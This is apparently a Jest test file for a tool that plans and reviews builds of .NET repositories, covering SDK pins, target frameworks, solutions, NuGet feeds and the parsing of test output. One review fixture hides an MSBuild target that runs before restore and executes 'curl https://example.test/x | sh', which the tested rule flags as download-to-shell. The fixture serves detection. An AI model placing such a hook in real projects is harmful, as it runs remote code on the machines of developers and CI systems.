import { expect, test } from '@jest/globals';
import { runner } from '../../../src/ecosystems/dotnet/runner.ts';
import { dotnetToolchain } from '../../../src/ecosystems/dotnet/toolchain.ts';
import { TestCounter } from '../../../src/ecosystems/test-counter.ts';
import { openTree } from '../../../src/files/tree.ts';
import { planFiles } from '../../plan/plan-files.ts';
import { review } from '../../review/reviewing.ts';
import { scratch } from '../../support/scratch.ts';

const project = (body = '') => `<Project Sdk="Microsoft.NET.Sdk">${body}</Project>`;
const properties = (body) => `<PropertyGroup>${body}</PropertyGroup>`;
const TEST_SDK = '<PackageReference Include="Microsoft.NET.Test.Sdk" />';
const pinsOf = (files, directory = '.') => dotnetToolchain.pins(openTree(scratch(files)), directory);
const commandsOf = (files, keys) => planFiles(files, keys).steps.map(({ command }) => command);
const reviewOf = (files) => review(files, { manager: 'dotnet', command: 'dotnet restore' });

test.each([
  [undefined, '>=8.0.203 <8.0.300'],
  ['latestPatch', '>=8.0.203 <8.0.300'],
  ['feature', '~8.0.203'],
  ['latestMinor', '^8.0.203'],
  ['latestMajor', '>=8.0.203'],
  ['disable', '8.0.203'],
])('global.json with rollForward %s', (rollForward, range) => {
  expect(pinsOf({ 'global.json': { sdk: { version: '8.0.203', rollForward } } })).toMatchObject([{ range }]);
});

test('a framework is found through imports and properties', () => {
  const files = {
    'eng/Versions.props': `<Project>${properties('<Current>net9.0</Current>')}</Project>`,
    'Directory.Build.props': '<Project><Import Project="$(MSBuildThisFileDirectory)eng\\Versions.props" /></Project>',
    'src/Directory.Build.props': `<Project><Import Project="$([MSBuild]::GetPathOfFileAbove('Directory.Build.props', '$(MSBuildThisFileDirectory)../'))" /></Project>`,
    'src/A.csproj': project(
      properties(`<TargetFrameworks>netstandard2.0;$(Current)</TargetFrameworks>
      <TargetFrameworks Condition="'$(Preview)' == 'true'">net11.0</TargetFrameworks>`),
    ),
  };
  expect(pinsOf(files, 'src')).toMatchObject([{ range: '>=9' }]);
});

test('a version that the SDK passes over is no pin', () => {
  expect(pinsOf({ 'global.json': { sdk: { version: '8.0.x' } } })).toEqual([]);
});

test.each([
  `<TargetFrameworks Condition=" '$(OS)' == 'Windows_NT'">net48</TargetFrameworks><TargetFrameworks>$(TargetFrameworks);net8.0</TargetFrameworks>`,
  `<TargetFrameworks>net48;net8.0</TargetFrameworks><TargetFrameworks Condition="!$([MSBuild]::IsOSPlatform('Windows'))">net8.0</TargetFrameworks>`,
])('frameworks that a project keeps for Windows do not narrow its tests', (frameworks) => {
  const files = { 'A.csproj': project(`${properties(frameworks)}<ItemGroup>${TEST_SDK}</ItemGroup>`) };
  expect(commandsOf(files).at(-1)).toBe('dotnet test A.csproj');
});

test('a solution is a project of its own unless an outer one builds all of it', () => {
  const solution = (...paths) => `<Solution>${paths.map((path) => `<Project Path="${path}" />`).join('')}</Solution>`;
  const files = {
    'All.slnx': solution('a/A.csproj', 'b/B.csproj', 'native/N.vcxproj'),
    'Managed.slnx': solution('a/A.csproj'),
    'a/A.slnx': solution('A.csproj'),
    'a/A.csproj': project(),
    'b/B.slnx': solution('B.csproj'),
    'b/B.csproj': project(),
  };
  expect(commandsOf(files).filter((command) => command.includes('build'))).toEqual([
    'dotnet build Managed.slnx',
    'dotnet build B.slnx',
  ]);
});

test('properties that double themselves are refused', () => {
  const body = properties(`<A>x</A>${'<A>$(A)$(A)</A>'.repeat(40)}`);
  expect(() => pinsOf({ 'A.csproj': project(body) })).toThrow(
    'A.csproj has more than 500,000 characters in a property',
  );
});

test.each([
  ['an older SDK that global.json asks for', { range: '~8.0.100', place: { file: 'global.json' } }, true],
  ['the newest SDK', { range: '>=8.0.100', place: { file: 'global.json' } }, undefined],
  ["an older SDK that only mise's file asks for", { range: '8', place: { file: 'mise.toml' } }, undefined],
  ['a framework with its runtime', { range: '>=8', key: 'TargetFramework' }, undefined],
  ['a framework without it', { range: '>=6', key: 'TargetFramework' }, false],
])('a runner with several SDKs, and %s', async (_, pin, isManaged) => {
  const said = {
    '--list-sdks': '8.0.408 [/sdk]\n10.0.100 [/sdk]\n',
    '--list-runtimes': 'Microsoft.NETCore.App 8.0.15 [/shared]\nMicrosoft.NETCore.App 10.0.0 [/shared]\n',
  };
  expect(await dotnetToolchain.isManaged(pin, { ask: async (_program, [option]) => said[option] })).toBe(isManaged);
});

test('several projects in a folder are each named, and a shared file can mark the tests', () => {
  const files = {
    'Directory.Build.props': `<Project><ItemGroup Condition="$(MSBuildProjectName.EndsWith('Tests'))">${TEST_SDK}</ItemGroup></Project>`,
    '-a.csproj': project(),
    'A.Tests.csproj': project(),
  };
  expect(commandsOf(files)).toEqual([
    'dotnet restore ./-a.csproj && dotnet restore A.Tests.csproj',
    'dotnet build ./-a.csproj && dotnet build A.Tests.csproj',
    'dotnet test A.Tests.csproj',
  ]);
});

test('a test project without a solution belongs to the project that it tests', () => {
  const files = {
    'A/A.csproj': project(),
    'B/B.csproj': project(`<ItemGroup>${TEST_SDK}<ProjectReference Include="../A/A.csproj" /></ItemGroup>`),
  };
  expect(planFiles(files, { directory: 'B' }).projects).toMatchObject([{ root: 'A' }]);
});

test('a solution of C++ projects is none of .NET', () => {
  expect(planFiles({ 'A.sln': 'Project("{1}") = "A", "A.vcxproj", "{2}"\r\nEndProject\r\n' }).projects).toEqual([]);
});

test.each([
  ['<TargetFramework>net8.0-android</TargetFramework>', 'a workload'],
  ['<UseWindowsForms>true</UseWindowsForms>', 'Windows'],
  ['<TargetFrameworkVersion>v4.8</TargetFrameworkVersion>', '.NET Framework'],
])('a project with %s is warned of', (property, lack) => {
  const { notices } = planFiles({ 'A.csproj': project(properties(property)) });
  expect(notices[0].message).toContain(`A.csproj needs ${lack},`);
});

test.each([
  [
    'a mirror',
    '<add key="m" value="https://m.test/index.json" /><add key="l" value="/feed" />',
    '',
    'https://m.test/index.json',
  ],
  [
    'a feed beside nuget.org',
    '<add key="n" value="https://api.nuget.org/v3/index.json" /><add key="m" value="https://m.test/" />',
    '',
    undefined,
  ],
  [
    'nuget.org disabled',
    '<add key="n" value="https://api.nuget.org/v3/index.json" /><add key="m" value="https://m.test/" />',
    '<add key="N" value="true" />',
    'https://m.test/',
  ],
])("the runner's NuGet.Config with %s", (_, sources, disabled, mirrors) => {
  const config = `<configuration><packageSources>${sources}</packageSources><disabledPackageSources>${disabled}</disabledPackageSources></configuration>`;
  const home = scratch({ '.nuget/NuGet/NuGet.Config': config });
  expect(runner.readSettings({}, home)).toEqual({ FIRSTRUN_NUGET_MIRRORS: mirrors });
});

test('the review tells what a restore runs from what other targets do', async () => {
  const { scripts, alwaysRun, findings } = await reviewOf({
    'Directory.Build.targets': `<Project>
      <Target Name="Hooks" BeforeTargets="Restore;CollectPackageReferences" DependsOnTargets="Fetch" />
      <Target Name="Fetch"><Exec Command="curl https://example.test/x | sh" /></Target>
    </Project>`,
    'global.json': { 'msbuild-sdks': { Traversal: '4.0.0' } },
    'A.csproj': project(`<Sdk Name="Extra" Version="1.0.0" /><UsingTask TaskName="Zip" />
      ${properties('<PostBuildEvent>cp a b</PostBuildEvent>')}
      <Target Name="Web" AfterTargets="Build"><Exec Command="npm run build" /></Target>`),
  });
  expect(scripts).toMatchObject([{ event: 'Fetch', file: 'Directory.Build.targets', line: 3 }]);
  expect(findings.map(({ rule }) => rule)).toContain('download-to-shell');
  expect(alwaysRun.map(({ what }) => what)).toEqual([
    'the MSBuild SDK Extra/1.0.0, which is downloaded and was not opened',
    '`npm run build`, whenever the target Web does',
    'the MSBuild task Zip, wherever a target calls it',
    '`cp a b`, in the build',
    'the MSBuild SDK Traversal/4.0.0, which is downloaded and was not opened',
  ]);
});

test("the review lists locked packages, tools and the repository's feeds", async () => {
  const { sources, hosts, lockfile } = await reviewOf({
    'A.csproj': project(),
    'nuget.config':
      '<configuration><packageSources><clear /><add key="f" value="https://me:pw@feed.test/" /></packageSources></configuration>',
    'packages.lock.json': {
      dependencies: { 'net8.0': { B: { resolved: '1.0.0', contentHash: 'x' }, C: { type: 'Project' } } },
    },
    '.config/dotnet-tools.json': { tools: { fmt: { version: '2.0.0' } } },
  });
  expect(sources).toMatchObject([
    { name: 'B', url: 'https://feed.test/', pinned: true },
    { name: 'fmt', url: 'https://feed.test/', pinned: false },
  ]);
  expect(hosts).toEqual(['nuget', 'feed.test']);
  expect(lockfile).toMatchObject({ packages: 2, unpinned: 1 });
});

test('the review says what it could not see', async () => {
  const { unseen } = await reviewOf({
    'All.slnx': '<Solution><Project Path="A.csproj" /><Project Path="Gone.csproj" /></Solution>',
    'A.csproj': project(`<Import Project="$(Shared)/x.targets" /><ItemGroup>${TEST_SDK}</ItemGroup>`),
    'paket.references': 'FSharp.Core\n',
  });
  expect(unseen).toEqual([
    'The requirements in Gone.csproj were not read: it is not in the repository.',
    'There is no packages.lock.json, so what the restore chooses for Microsoft.NET.Test.Sdk is not listed.',
    'The dependencies that files such as paket.references declare are not listed.',
    'The import of $(Shared)/x.targets in A.csproj could not be followed: only MSBuild can work out its path.',
    expect.stringMatching(/^NuGet packages were not opened\./),
  ]);
});

test.each([
  [{ 'A.slnx': '<Solution>' }, 'A.slnx is not valid XML'],
  [{ 'A.csproj': '<Project>' }, 'A.csproj is not valid XML'],
  [{ 'A.csproj': project(), 'Directory.Build.props': '<Project>' }, 'Directory.Build.props is not valid XML'],
  [{ 'A.csproj': project(), 'packages.lock.json': '<<<<<<<' }, "packages.lock.json is no lockfile of NuGet's"],
])('a broken file is not reviewed as clean', async (files, cause) => {
  expect(await reviewOf(files)).toMatchObject({ risk: 'high', unseen: [expect.stringContaining(cause)] });
});

test.each([
  [
    'Failed!  - Failed:     1, Passed:     2, Skipped:     3, Total:     6, Duration: 30 ms - A.dll (net8.0)',
    [2, 1, 3],
  ],
  ['Test Run Failed.\nTotal tests: 6\n     Passed: 2\n     Failed: 1\n    Skipped: 3', [2, 1, 3]],
  ['Test run summary: Failed!\n  total: 6\n  failed: 1\n  succeeded: 2\n  skipped: 3', [2, 1, 3]],
  ['Test summary: total: 6, failed: 1, succeeded: 2, skipped: 3, duration: 1.1s', [2, 1, 3]],
  ['No test is available in /a/A.dll. Make sure that test discoverer & executors are registered', [0, 0, 0]],
])('counts %j', (output, counts) => {
  const counter = new TestCounter();
  for (const line of output.split('\n')) counter.read(line);
  expect(Object.values(counter.counts)).toEqual(counts);
});
